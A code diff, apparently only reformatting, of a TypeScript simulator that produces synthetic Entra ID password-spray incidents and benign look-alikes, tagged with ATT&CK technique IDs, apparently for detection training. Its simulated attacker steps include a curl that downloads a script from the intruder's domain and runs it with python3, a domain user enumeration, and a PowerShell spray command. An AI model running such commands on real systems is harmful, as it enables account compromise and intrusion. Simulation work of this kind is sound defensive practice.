@@ -13,7 +13,11 @@ interface Stage {
 
 type Client = act.SignInOptions & { agent?: string };
 
-const MAIL_CLIENT: Client = { app: "Office 365 Exchange Online", client: "IMAP4", agent: "BAV2ROPC" };
+const MAIL_CLIENT: Client = {
+  app: "Office 365 Exchange Online",
+  client: "IMAP4",
+  agent: "BAV2ROPC",
+};
 const NATIVE = "Mobile Apps and Desktop clients";
 const SCRIPTS: Client[] = [
   MAIL_CLIENT,
@@ -35,7 +39,13 @@ function attempt(scene: Scene, user: Person, from: Origin, { agent, ...options }
 }
 
 /** One wrong password for each of `others`, and then a right one. */
-function spray(scene: Scene, { user }: Stage, from: Origin, client: Client, others = crowd(scene)): void {
+function spray(
+  scene: Scene,
+  { user }: Stage,
+  from: Origin,
+  client: Client,
+  others = crowd(scene),
+): void {
   scene.alerted(-2.5, "T1110.003");
   for (const other of others) {
     attempt(scene, other, from, { ...client, result: "wrong_password" });
@@ -47,11 +57,18 @@ function spray(scene: Scene, { user }: Stage, from: Origin, client: Client, othe
 function sprayFromOutside(scene: Scene, stage: Stage, first: Person, intruder: Outsider): void {
   const { user } = stage;
   scene.fact(-30, `As ${first.name}, the intruder exported the directory's users.`, "T1087.004");
-  act.changeDirectory(scene, { user: first, from: intruder }, "Download users - finished (bulk)", "All users");
+  act.changeDirectory(
+    scene,
+    { user: first, from: intruder },
+    "Download users - finished (bulk)",
+    "All users",
+  );
   spray(scene, stage, intruder, scene.random.pick(SCRIPTS));
   scene.fact(6, `The intruder registered their own second factor for ${user.name}.`, "T1098.005");
   const method = scene.random.pick(["Authenticator App", "Mobile Phone SMS"]);
-  act.changeDirectory(scene, { user, from: intruder }, "User registered security info", user.name, { method });
+  act.changeDirectory(scene, { user, from: intruder }, "User registered security info", user.name, {
+    method,
+  });
   scene.compromised(first, user, intruder);
 }
 
@@ -71,7 +88,12 @@ function readShare(scene: Scene, { user }: Stage, from: Origin): void {
   const { fileServer } = scene.company;
   const file = scene.random.pick(["Contacts.xlsx", "Forecast.xlsx", "Bank details.docx"]);
   scene.fact(18, `${placeOf(from).ip} read the file share as ${user.name}.`, "T1078.002", "T1039");
-  act.useShare(scene, act.logOn(scene, { user, from, to: fileServer, via: "smb" }), user.department, file);
+  act.useShare(
+    scene,
+    act.logOn(scene, { user, from, to: fileServer, via: "smb" }),
+    user.department,
+    file,
+  );
   scene.compromised(user);
 }
 
@@ -83,7 +105,12 @@ function restoreOldSettings(scene: Scene, stage: Stage): void {
   const others = crowd(scene);
   const report = (good: Person[], bad: Person[]): void => {
     const names = (people: Person[]): string => people.map(({ name }) => name).join(",") || "-";
-    act.syslog(scene, server, service, `poll finished: ok=${names(good)} login_failed=${names(bad)}`);
+    act.syslog(
+      scene,
+      server,
+      service,
+      `poll finished: ok=${names(good)} login_failed=${names(bad)}`,
+    );
   };
   scene.note(server, `Runs ${service}, which signs in to staff mailboxes with stored passwords.`);
   scene.aside(-14);
@@ -99,18 +126,26 @@ function restoreOldSettings(scene: Scene, stage: Stage): void {
   scene.fact(24, "With the newer settings back, every mailbox worked.");
   act.sudo(scene, shell, `mv ${settings}~ ${settings}`);
   scene.wait(scene.random.int(60, 240));
-  for (const other of others.slice(0, scene.burst(2, 12))) attempt(scene, other, server, MAIL_CLIENT);
+  for (const other of others.slice(0, scene.burst(2, 12)))
+    attempt(scene, other, server, MAIL_CLIENT);
   report([...others, stage.user], []);
 }
 
 function signInAtCourse(scene: Scene, stage: Stage): void {
   const { user } = stage;
-  const venue = scene.cast.outsider({ leaning: "harmless", owner: "Training centre", country: "GB" });
+  const venue = scene.cast.outsider({
+    leaning: "harmless",
+    owner: "Training centre",
+    country: "GB",
+  });
   const others = crowd(scene);
   const subject = `${scene.random.pick(["Spreadsheet", "First aid", "Negotiation"])} course today: our classroom PCs have US keyboards`;
   scene.root(-190, `${user.name} was told of a course, taught on the PCs of ${venue.domain}.`);
   act.deliverMail(scene, { from: venue, to: user, sender: "courses", subject });
-  scene.root(-25, `${user.name} joined the VPN from the venue's address, with the right password at once.`);
+  scene.root(
+    -25,
+    `${user.name} joined the VPN from the venue's address, with the right password at once.`,
+  );
   act.joinVpn(scene, user, venue);
   spray(scene, stage, venue, { mfa: true }, others);
   scene.fact(
@@ -139,8 +174,14 @@ export const entraPasswordSpray: Scenario<Stage> = {
       play(scene, stage) {
         const first = scene.cast.one(leads(scene.company));
         const intruder = scene.cast.outsider({ leaning: "hostile" });
-        scene.root(-170, `${intruder.ip} slowly guessed the password of ${first.name}, and got in.`, "T1110.001");
-        scene.repeat(scene.burst(4, 9), 600, () => attempt(scene, first, intruder, { result: "wrong_password" }));
+        scene.root(
+          -170,
+          `${intruder.ip} slowly guessed the password of ${first.name}, and got in.`,
+          "T1110.001",
+        );
+        scene.repeat(scene.burst(4, 9), 600, () =>
+          attempt(scene, first, intruder, { result: "wrong_password" }),
+        );
         scene.wait(600);
         attempt(scene, first, intruder, {});
         sprayFromOutside(scene, stage, first, intruder);
@@ -155,9 +196,15 @@ export const entraPasswordSpray: Scenario<Stage> = {
         const { from } = byFakeSignInPage(scene, -120, first);
         sprayFromOutside(scene, stage, first, from);
         const app = scene.random.pick(["Mail Backup", "Inbox Assistant", "Contact Sync"]);
-        scene.fact(15, `The intruder let the application ${app} read the mail of ${stage.user.name}.`, "T1528");
+        scene.fact(
+          15,
+          `The intruder let the application ${app} read the mail of ${stage.user.name}.`,
+          "T1528",
+        );
         const scope = "Mail.Read offline_access";
-        act.changeDirectory(scene, { user: stage.user, from }, "Consent to application", app, { scope });
+        act.changeDirectory(scene, { user: stage.user, from }, "Consent to application", app, {
+          scope,
+        });
       },
     },
     {
@@ -166,8 +213,17 @@ export const entraPasswordSpray: Scenario<Stage> = {
         const { shell, intruder } = byWebExploit(scene, -80);
         const script = `/tmp/${scene.random.pick(["check", "sync", "o365"])}.py`;
         scene.fact(-20, `The intruder fetched a script to ${shell.host.name}.`, "T1105");
-        act.writeFile(scene, act.run(scene, shell, `curl -so ${script} https://${intruder.domain}/a`), script);
-        sprayFromInside(scene, stage, shell, `python3 ${script} --tenant ${scene.company.realm.toLowerCase()}`);
+        act.writeFile(
+          scene,
+          act.run(scene, shell, `curl -so ${script} https://${intruder.domain}/a`),
+          script,
+        );
+        sprayFromInside(
+          scene,
+          stage,
+          shell,
+          `python3 ${script} --tenant ${scene.company.realm.toLowerCase()}`,
+        );
       },
     },
     {
@@ -176,7 +232,12 @@ export const entraPasswordSpray: Scenario<Stage> = {
         const { shell } = byRemovableDrive(scene, -100, scene.cast.one(leads(scene.company)));
         scene.fact(-25, "The intruder listed the domain's users.", "T1087.002");
         act.run(scene, shell, "net.exe user /domain");
-        sprayFromInside(scene, stage, shell, "powershell.exe -File C:\\ProgramData\\signin.ps1 -List users.txt");
+        sprayFromInside(
+          scene,
+          stage,
+          shell,
+          "powershell.exe -File C:\\ProgramData\\signin.ps1 -List users.txt",
+        );
       },
     },
   ],
@@ -185,19 +246,28 @@ export const entraPasswordSpray: Scenario<Stage> = {
     { category: "user_activity", play: signInAtCourse },
     {
       category: "security_test",
-      ticket: "Password audit: outside testers try common passwords on staff, and may sign in to the listed accounts.",
+      ticket:
+        "Password audit: outside testers try common passwords on staff, and may sign in to the listed accounts.",
       play(scene, stage) {
         const admin = scene.cast.one(scene.company.admins);
         const testers = scene.cast.outsider();
         const tell = (subject: string): void =>
           act.deliverMail(scene, { from: testers, to: admin, sender: "engagements", subject });
-        scene.root(-45, `The testers told ${admin.name} that they would begin, and from which address.`);
+        scene.root(
+          -45,
+          `The testers told ${admin.name} that they would begin, and from which address.`,
+        );
         tell(`Starting within the hour from ${testers.ip}`);
         spray(scene, stage, testers, scene.random.pick(SCRIPTS));
         scene.fact(20, `They reported the password of ${stage.user.name}.`);
         tell(`Finding: weak password for ${stage.user.name}`);
         scene.fact(35, `${admin.name} reset it.`);
-        act.changeDirectory(scene, { user: admin, from: admin.workstation }, "Reset user password", stage.user.name);
+        act.changeDirectory(
+          scene,
+          { user: admin, from: admin.workstation },
+          "Reset user password",
+          stage.user.name,
+        );
         scene.onTicket(admin);
       },
     },
